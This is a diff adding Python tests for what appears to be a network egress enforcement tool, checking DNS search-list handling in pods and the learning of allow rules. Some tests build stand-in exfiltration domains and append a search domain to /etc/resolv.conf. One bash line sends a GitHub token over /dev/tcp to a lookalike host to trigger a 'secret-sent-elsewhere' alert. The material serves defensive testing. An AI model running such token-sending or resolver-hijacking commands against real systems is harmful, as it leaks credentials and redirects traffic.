@@ -1,0 +1,104 @@
+"""Names under the resolver's search list, for --enforce and --learn, in test_enforce's network."""
+import json
+
+from support import PROGRAM
+from test_enforce import GOOD, OTHER, RESOLVER, ZONE, EnforceCase, asked, setUpModule  # noqa: F401
+
+POD = "search ns.svc.cluster.local svc.cluster.local cluster.local\noptions ndots:5"
+SERVICE = "10.9.0.2"
+ZONE.update({"vault.ns.svc.cluster.local": [SERVICE], "db.data.svc.cluster.local": [SERVICE],
+             "vault.exfil.test": [OTHER], "good.test.exfil.test": [OTHER],
+             "api.github.com.corp.test": [OTHER], "git.eu.corp.test": [GOOD]})
+
+
+class SearchCase(EnforceCase):
+    def setUp(self):
+        super().setUp()
+        self.call("ip", "address", "replace", SERVICE, "dev", "lo")
+
+    def resolving_by(self, settings):
+        """The start of a command that has a resolv.conf of its own."""
+        file = self.write("resolv.conf", f"nameserver {RESOLVER}\n{settings}\n")
+        file.chmod(0o644)
+        swap = 'umount /etc/resolv.conf && mount --bind "$0" /etc/resolv.conf && exec "$@"'
+        return ["unshare", "--mount", "sh", "-c", swap, file]
+
+    def visit(self, settings, options, hosts, before=(), **variables):
+        lines = "".join(f"{host} {self.port} STREAM\n" for host in hosts)
+        return self.call(*self.resolving_by(settings), PROGRAM, "run", *options, "--json",
+                         self.json, *self.runtime, "--", *before, "python3", self.client,
+                         input=lines, env={**self.env, **variables}).stdout.split()
+
+    def allowing(self, *hosts):
+        return ["--enforce", *(word for host in hosts for word in ("--allow", host))]
+
+
+class Enforced(SearchCase):
+    def test_in_a_pod_each_allowed_name_works_and_no_other_is_asked_for(self):
+        options = self.allowing("good.test", "*.wild.test", "vault", "db.data")
+        hosts = ["good.test", "a.wild.test", "VAULT", "db.data"]
+        self.assertEqual(self.visit(POD, options, hosts), ["sent"] * 4)
+        self.assertIn("good.test.ns.svc.cluster.local", asked)
+        self.assertEqual(self.alerts(), [])
+
+        asked.clear()
+        hosts = ["secret", "secret.ns.svc.cluster.local.", "secret.vault", "other.test"]
+        self.assertEqual(self.visit(POD, options, hosts), ["unknown"] * 4)
+        self.assertEqual([name for name in asked if "secret" in name or "other" in name], [])
+        self.assertIn("--allow other.test", self.json.read_text())
+        self.assertNotIn("--allow other.test.", self.json.read_text())
+
+    def test_a_domain_counts_if_it_was_set_before_the_watch_and_only_then(self):
+        options, hosts = self.allowing("vault", "good.test"), ["vault"]
+        self.assertEqual(self.visit("", options, hosts, LOCALDOMAIN="exfil.test"), ["sent"])
+        for before in (["env", "LOCALDOMAIN=exfil.test"],
+                       ["sh", "-c", 'echo search exfil.test >>/etc/resolv.conf; exec "$@"', "-"]):
+            asked.clear()
+            self.assertEqual(self.visit("", options, [*hosts, "good.test.exfil.test"], before),
+                             ["unknown"] * 2)
+            self.assertEqual([name for name in asked if "exfil" in name], [])
+
+    def test_what_is_learned_in_a_pod_has_no_tries_and_works(self):
+        hosts = ["good.test", "vault", "db.data", "typo.test"]
+        outcomes = self.visit(POD, ["--learn", "allow.json"], hosts)
+        self.assertEqual(json.loads((self.home / "allow.json").read_text())["allow"],
+                         [f"db.data.svc.cluster.local:{self.port}", f"db.data:{self.port}",
+                          f"good.test:{self.port}", "typo.test",
+                          f"vault.ns.svc.cluster.local:{self.port}"])
+        self.assertEqual(self.visit(POD, ["--enforce", "--rules", "allow.json"], hosts), outcomes)
+        self.assertEqual((outcomes, self.alerts()), (["sent"] * 3 + ["unknown"], []))
+
+    def test_a_public_name_that_leads_inside_is_learned_with_its_address(self):
+        self.visit("", ["--learn", "allow.json"], ["rebound.test"])
+        self.assertEqual(self.visit("", ["--enforce", "--rules", "allow.json"], ["rebound.test"]),
+                         ["sent"])
+
+    def test_a_monitors_sandbox_has_a_search_list_of_its_own(self):
+        self.start_monitor(*self.allowing("good.test", "vault"))
+        (self.cgroup / "pod").mkdir()
+        client = self.spawn(*self.resolving_by(POD), "sh", "-c",
+                            'echo 0 >"$0/cgroup.procs" && exec python3 "$1"', self.cgroup / "pod",
+                            self.client)
+        self.assertEqual([self.attempt(client, host) for host in ("vault", "good.test", "other")],
+                         ["sent", "sent", "unknown"])
+        self.reload()
+        self.assertEqual(self.attempt(client, "vault"), "sent")
+
+
+class Homes(SearchCase):
+    def alerts_for(self, settings, name, host, sensor):
+        request = (f"GET / HTTP/1.1\\r\\nHost: {host}\\r\\nAuthorization: token $GITHUB_TOKEN"
+                   "\\r\\n\\r\\n")
+        self.call(*self.resolving_by(settings), PROGRAM, "run", "--sensor", sensor, "--json",
+                  self.json, *self.runtime, "--secret-env", "GITHUB_TOKEN=git.eu", "--", "bash",
+                  "-c", f'printf %b "{request}" >/dev/tcp/{name}/{self.port}')
+        return [alert["rule"]["id"] for alert in self.alerts()]
+
+    def test_a_name_with_enough_dots_is_searched_for_only_if_it_does_not_exist(self):
+        for sensor in ("ebpf", "preload"):
+            with self.subTest(sensor):
+                self.assertEqual(self.alerts_for("domain corp.test", "git.eu", "git.eu", sensor),
+                                 [])
+                self.assertEqual(self.alerts_for("domain corp.test", "api.github.com.corp.test",
+                                                 "api.github.com", sensor),
+                                 ["secret-sent-elsewhere"])
